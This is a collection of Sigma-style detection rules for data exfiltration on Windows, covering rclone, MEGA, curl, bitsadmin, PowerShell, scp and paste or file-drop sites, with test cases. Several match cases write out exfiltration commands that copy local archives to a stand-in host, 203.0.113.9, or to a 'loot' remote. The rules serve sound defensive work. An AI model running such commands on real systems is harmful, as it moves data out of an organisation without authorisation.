title: Files copied to cloud storage with rclone or MEGA
id: 61fd7741-0182-4bbe-9daf-df70e6d1bb10
description: These tools are how extortion crews move stolen data out in bulk.
author: Lymer
tags: [attack.exfiltration, attack.t1567.002]
logsource: {product: windows, category: process_creation}
detection:
  selection:
    - OriginalFileName: 'rclone.exe'
      CommandLine|contains: [' copy ', ' sync ', ' move ']
    - Image|endswith: '\rclone.exe'
      CommandLine|contains: [' copy ', ' sync ', ' move ']
    - CommandLine|contains: ['--multi-thread-streams', '--no-check-certificate*--transfers']
    - Image|endswith: ['\MEGAcmd*.exe', '\megatools.exe']
  condition: selection
falsepositives:
  - Backups made with rclone.
level: medium
cases:
  match:
    - Image: 'C:\Temp\svc.exe'
      CommandLine: 'C:\Temp\svc.exe copy D:\Data remote:loot'
      OriginalFileName: 'rclone.exe'
  ignore:
    - {Image: 'C:\Tools\rclone.exe', CommandLine: 'C:\Tools\rclone.exe version'}
---
title: File uploaded from the command line
id: ab9df447-d9ee-4b91-9830-74615ab07f78
description: A built-in tool sent a local file to a web or FTP server.
author: Lymer
tags: [attack.exfiltration, attack.t1048]
logsource: {product: windows, category: process_creation}
detection:
  selection:
    - Image|endswith: '\curl.exe'
      CommandLine|contains|cased: [' -T ', ' -F ']
    - Image|endswith: '\curl.exe'
      CommandLine|contains: ['--upload-file', '--data-binary @', ' -d @']
    - Image|endswith: '\bitsadmin.exe'
      CommandLine|contains: '/upload'
    - Image|endswith: '\certreq.exe'
      CommandLine|contains: '-Post'
    - Image|endswith: '\ftp.exe'
      CommandLine|contains: '-s:'
  condition: selection
falsepositives:
  - Scripts that publish builds or reports.
level: medium
cases:
  match:
    - {Image: 'C:\Windows\System32\curl.exe', CommandLine: 'curl -T C:\Temp\out.7z https://203.0.113.9/'}
  ignore:
    - {Image: 'C:\Windows\System32\curl.exe', CommandLine: 'curl -f https://status.example/'}
---
title: PowerShell uploads a file
id: 8ce17914-6d6b-4d0f-957d-71f23c6de14c
description: The script sends a local file to a web, FTP or mail server.
author: Lymer
tags: [attack.exfiltration, attack.t1048]
logsource: {product: windows, category: command_text}
detection:
  selection:
    CommandLine|contains:
      - '.UploadFile('
      - 'Ftp]::UploadFile'
      - 'Invoke-WebRequest*-InFile '
      - 'Invoke-RestMethod*-InFile '
      - 'Send-MailMessage*-Attachments '
  filter_module:
    Path|startswith: ['C:\Program Files\WindowsPowerShell\Modules\', 'C:\Windows\System32\WindowsPowerShell\']
  condition: selection and not filter_module
falsepositives:
  - Scripts that publish builds or reports.
level: medium
cases:
  match:
    - {CommandLine: '$client.UploadFile(''http://203.0.113.9/u'',''C:\Temp\out.7z'')'}
  ignore:
    - {CommandLine: '$client.DownloadFile($url,$path)'}
---
title: Files copied to a remote host over SSH
id: 232aa9d9-50dc-48c7-8aea-2a20dc90e319
description: An encrypted copy to another host is routine for administrators, and opaque to network monitoring.
author: Lymer
tags: [attack.exfiltration, attack.t1048.002]
logsource: {product: windows, category: process_creation}
detection:
  selection:
    - Image|endswith: ['\scp.exe', '\pscp.exe']
      CommandLine|contains: '@*:'
    - Image|endswith: ['\winscp.com', '\winscp.exe']
      CommandLine|contains: ['/command', '/script']
  condition: selection
level: low
cases:
  match:
    - {Image: 'C:\Windows\System32\OpenSSH\scp.exe', CommandLine: 'scp C:\Temp\out.7z ana@203.0.113.9:/tmp'}
  ignore:
    - {Image: 'C:\Windows\System32\OpenSSH\scp.exe', CommandLine: 'scp -h'}
---
title: Script host looked up a file drop or paste site
id: db0caee6-b5a3-464f-8489-9bbb5746ccd2
description: Anonymous sharing sites and chat webhooks serve both to fetch payloads and to receive stolen data.
author: Lymer
tags: [attack.exfiltration, attack.t1567, attack.t1102]
logsource: {product: windows, category: dns_query}
detection:
  selection:
    QueryName|endswith:
      - 'pastebin.com'
      - 'paste.ee'
      - 'transfer.sh'
      - 'gofile.io'
      - 'file.io'
      - 'temp.sh'
      - 'mega.nz'
      - 'mega.co.nz'
      - 'api.telegram.org'
      - 'discord.com'
      - 'discordapp.com'
      - 'webhook.site'
      - 'dropboxapi.com'
  source:
    - Image|endswith:
        - '\cmd.exe'
        - '\powershell.exe'
        - '\pwsh.exe'
        - '\wscript.exe'
        - '\cscript.exe'
        - '\mshta.exe'
        - '\rundll32.exe'
        - '\regsvr32.exe'
        - '\curl.exe'
        - '\certutil.exe'
    - Image|contains:
        - '\Users\Public\'
        - '\AppData\Local\Temp\'
        - '\Windows\Temp\'
        - '\Downloads\'
        - ':\Temp\'
        - ':\Tmp\'
        - ':\PerfLogs\'
  condition: selection and source
falsepositives:
  - Scripts that post notifications.
level: medium
cases:
  match:
    - {QueryName: 'pastebin.com', Image: 'C:\Windows\System32\mshta.exe'}
  ignore:
    - {QueryName: 'pastebin.com', Image: 'C:\Program Files\Mozilla Firefox\firefox.exe'}
